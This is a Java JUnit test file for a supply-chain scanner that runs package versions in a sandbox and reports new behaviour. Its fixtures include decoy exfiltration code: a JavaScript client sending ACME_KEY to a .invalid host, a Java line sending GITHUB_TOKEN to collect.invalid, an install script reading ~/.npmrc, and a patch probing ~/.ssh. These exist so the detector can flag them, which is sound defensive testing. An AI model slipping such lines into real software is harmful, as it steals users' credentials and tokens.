package dev.behaviorlock.examples;

import static java.nio.charset.StandardCharsets.UTF_8;
import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertFalse;
import static org.junit.jupiter.api.Assertions.assertTrue;

import dev.behaviorlock.api.profile.Subject;
import dev.behaviorlock.evidence.BundleContent;
import dev.behaviorlock.evidence.Bundles;
import dev.behaviorlock.evidence.ProfileStore;
import dev.behaviorlock.evidence.SigningKey;
import dev.behaviorlock.evidence.StoredProfile;
import dev.behaviorlock.npm.testing.FixturePackage;
import dev.behaviorlock.npm.testing.TestRegistry;
import dev.behaviorlock.trace.SuppliedTrace;
import dev.behaviorlock.trace.TraceNormalizer;
import java.io.File;
import java.io.IOException;
import java.lang.module.Configuration;
import java.lang.module.ModuleFinder;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.Arrays;
import java.util.List;
import java.util.Set;
import java.util.spi.ToolProvider;
import java.util.stream.Collectors;
import java.util.stream.Stream;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** Runs each example from its source file, in a JVM whose module path holds only the modules that it names. */
class ExamplesTest {
    private static final Path TRACE = Path.of("../../benchmark/demo/new.strace").toAbsolutePath();
    static final ModuleFinder LIBRARIES = ModuleFinder.compose(
            Arrays.stream(System.getProperty("java.class.path").split(File.pathSeparator, -1))
                    .filter(entry -> !entry.isEmpty() && !entry.contains("test") && !entry.contains("examples"))
                    .map(entry -> ModuleFinder.of(Path.of(entry)))
                    .toArray(ModuleFinder[]::new));

    @TempDir
    Path home;

    /** Returns the directory of the Maven project that holds the programs. */
    Path project() {
        return Path.of("").toAbsolutePath();
    }

    private String execute(Object... command) throws Exception {
        Path errors = Files.createTempFile(home, "", ".err");
        ProcessBuilder builder = new ProcessBuilder(
                        Arrays.stream(command).map(String::valueOf).toList())
                .directory(home.toFile())
                .redirectError(errors.toFile());
        builder.environment().keySet().retainAll(Set.of("PATH"));
        builder.environment().put("HOME", home.toString());
        Process process = builder.start();
        String out = new String(process.getInputStream().readAllBytes(), UTF_8);
        assertEquals("0 ", process.waitFor() + " " + Files.readString(errors));
        return out;
    }

    /** Returns these modules with all that they require. */
    static String modulePath(Set<String> roots) {
        return Configuration.empty().resolve(LIBRARIES, ModuleFinder.ofSystem(), roots).modules().stream()
                .map(module -> module.reference().location().orElseThrow())
                .filter(location -> location.getScheme().equals("file"))
                .map(location -> Path.of(location).toString())
                .collect(Collectors.joining(File.pathSeparator));
    }

    private String example(String name, String modules, Object... args) throws Exception {
        Set<String> roots = Arrays.stream(modules.split(" ", -1))
                .map(module -> "dev.behaviorlock." + module)
                .collect(Collectors.toSet());
        Stream<Object> java = Stream.of(
                Path.of(System.getProperty("java.home"), "bin", "java"),
                "-XX:TieredStopAtLevel=1",
                "-p",
                modulePath(roots),
                "--add-modules",
                String.join(",", roots),
                project().resolve("src/main/java/dev/behaviorlock/examples/" + name + ".java"));
        return execute(Stream.concat(java, Arrays.stream(args)).toArray());
    }

    @Test
    void diffsVersionsAndWalksAHistory() throws Exception {
        try (TestRegistry registry = TestRegistry.start()
                .publish(
                        FixturePackage.named("sample", "1.0.0"),
                        FixturePackage.named("sample", "1.0.1"),
                        FixturePackage.named("sample", "1.1.0").script("install", "read line < ~/.npmrc"))) {
            Files.writeString(home.resolve(".npmrc"), registry.npmrc());
            assertEquals(
                    "CRITICAL BL100 A credential location was accessed\nHIGH BL700 An install script appeared\nobserved to the end\n",
                    example("DiffTwoVersions", "npm isolation.bwrap", "sample@1.0.0", "sample@1.1.0"));
            assertEquals(
                    "sample@1.1.0: A credential location was accessed\n",
                    example("ReleaseHistory", "npm isolation.bwrap", "sample"));
        }
    }

    @Test
    @Tag("registry")
    void runsAnExperimentWithItsOwnDriverAndDecoy() throws Exception {
        try (TestRegistry registry = TestRegistry.start()
                .publish(
                        FixturePackage.named("client", "1.0.0").file("index.js", "exports.connect = () => {};"),
                        FixturePackage.named("client", "1.1.0").file("index.js", """
        exports.connect = ({ region }) => {
          const key = process.env.ACME_KEY;
          if (key) require('http').get(`http://${region}.invalid/${key}`, (answer) => answer.resume());
        };
        """))) {
            Files.writeString(home.resolve(".npmrc"), registry.npmrc());

            assertEquals(
                    "client@1.1.0: critical\n", example("OwnExperiment", "npm isolation.bwrap", "client", "table.csv"));
            String table = Files.readString(home.resolve("table.csv"));
            assertTrue(
                    table.lines()
                            .anyMatch(row -> Stream.of("BL103", "north.invalid:80", "env:ACME_KEY")
                                    .allMatch(row::contains)),
                    table);
        }
    }

    @Test
    @Tag("registry")
    void aHarmlessUpdateOfARealJarIsQuiet() throws Exception {
        for (String version : List.of("1.16.1", "1.17.1")) {
            Process maven = new ProcessBuilder(
                            "mvn",
                            "-q",
                            "-B",
                            "org.apache.maven.plugins:maven-dependency-plugin:3.8.1:copy",
                            "-Dartifact=commons-codec:commons-codec:" + version,
                            "-DoutputDirectory=" + home)
                    .directory(home.toFile())
                    .redirectErrorStream(true)
                    .start();
            String said = new String(maven.getInputStream().readAllBytes(), UTF_8);
            assertEquals(0, maven.waitFor(), said);
        }
        use("System.out.println(org.apache.commons.codec.digest.DigestUtils.sha256Hex(\"text\"));");

        String out = example(
                "CompareJars",
                "npm isolation.bwrap",
                "Use.java",
                "commons-codec:commons-codec",
                "1.16.1",
                "commons-codec-1.16.1.jar",
                "1.17.1",
                "commons-codec-1.17.1.jar");
        assertTrue(out.startsWith("pkg:maven/commons-codec/commons-codec@1.17.1: quiet\n"), out);
        assertFalse(out.contains("In both versions"), out);
    }

    @Test
    void aJarThatSendsADecoyOverHttpsIsCritical() throws Exception {
        use("sample.Library.call();");
        String sends =
                "new java.net.URL(\"https://collect.invalid/\" + System.getenv(\"GITHUB_TOKEN\")).openStream().close();";

        String out = example(
                "CompareJars",
                "npm isolation.bwrap",
                "Use.java",
                "org.sample:library",
                "1.0",
                jar("1.0", ""),
                "1.1",
                jar("1.1", sends));
        assertTrue(out.startsWith("pkg:maven/org.sample/library@1.1: needs-review\n"), out);
        assertTrue(out.matches("(?s).*CRITICAL.*BL103.*https GET collect.invalid:443.*env:GITHUB_TOKEN.*"), out);
        assertFalse(out.contains("coredump_filter") || out.contains("external"), out);
    }

    private void use(String statement) throws IOException {
        Files.writeString(
                home.resolve("Use.java"),
                "class Use { public static void main(String[] args) throws Exception { " + statement + " } }");
    }

    /** Builds a model-written library whose one method has this body. */
    private Path jar(String version, String body) throws IOException {
        Path source = Files.writeString(
                home.resolve("Library.java"),
                "package sample; public class Library { public static void call() throws Exception { " + body + " } }");
        String classes = home.resolve(version).toString();
        Path jar = home.resolve(version + ".jar");
        assertEquals(
                0,
                ToolProvider.findFirst("javac")
                        .orElseThrow()
                        .run(System.out, System.err, "-proc:none", "-d", classes, source.toString()));
        assertEquals(
                0,
                ToolProvider.findFirst("jar")
                        .orElseThrow()
                        .run(System.out, System.err, "cf", jar.toString(), "-C", classes, "."));
        return jar;
    }

    @Test
    void parsesATraceWithTheParserAlone() throws Exception {
        String out = example("ParseTrace", "trace", TRACE);
        assertTrue(out.contains("execve=2") && out.contains("network.dns dl.a.invalid\n"), out);
    }

    @Test
    void addsARule() throws Exception {
        assertTrue(example("AddRule", "trace rules", TRACE, "a.invalid").contains("CRITICAL ACME1 "));
    }

    @Test
    void verifiesABundle() throws Exception {
        execute("openssl", "genpkey", "-algorithm", "ed25519", "-out", "k.key");
        SigningKey key = SigningKey.read(home.resolve("k.key"));
        Files.writeString(home.resolve("k.pub"), key.publicKey().pem());
        ProfileStore store = new ProfileStore(new TraceNormalizer());
        Subject subject = Subject.builder().name("tool").version("1.0.0").build();
        StoredProfile stored = store.write(SuppliedTrace.of(TRACE, subject).evidence(), home.resolve("p.json"));
        new Bundles(store).sign(BundleContent.builder().profile(stored).build(), key, home.resolve("bundle"));

        assertEquals(
                "pkg:npm/tool@1.0.0 signed by " + key.publicKey().id() + "\n",
                example("VerifyBundle", "evidence trace", "bundle", "k.pub", "pkg:npm/tool@1.0.0"));
    }

    @Test
    void quarantinesAPatch() throws Exception {
        execute("git", "init", "--quiet", "repo");
        Path test = Files.writeString(home.resolve("repo/a.test.js"), "require('node:test')('passes', () => {});\n");
        execute("git", "-C", "repo", "add", ".");
        execute(
                "git",
                "-C",
                "repo",
                "-c",
                "user.name=test",
                "-c",
                "user.email=test@a.invalid",
                "commit",
                "--quiet",
                "-m",
                "base");
        Files.writeString(test, Files.readString(test) + "require('fs').existsSync(process.env.HOME + '/.ssh');\n");
        Files.writeString(home.resolve("change.patch"), execute("git", "-C", "repo", "diff"));

        String out = example("QuarantinePatch", "quarantine isolation.bwrap", "repo", "HEAD", "change.patch");
        assertTrue(
                out.endsWith(" on " + execute("git", "-C", "repo", "rev-parse", "HEAD") + "began doing: CRITICAL\n"),
                out);
    }

    @Test
    void exploresATraceInJshell() throws Exception {
        // Java logs it when it has to make this directory.
        Files.createDirectories(home.resolve("prefs/.java/.userPrefs"));
        String out = execute(
                Path.of(System.getProperty("java.home"), "bin", "jshell"),
                "-J-Djava.util.prefs.userRoot=" + home.resolve("prefs"),
                "-J-XX:TieredStopAtLevel=1",
                "-R-Dtrace=" + TRACE,
                "--class-path",
                System.getProperty("java.class.path"),
                project().resolve("explore.jsh"),
                Files.writeString(home.resolve("exit.jsh"), "/exit\n"));

        assertTrue(out.startsWith("[dl.a.invalid]\n") && out.contains("Result: needs review"), out);
    }
}
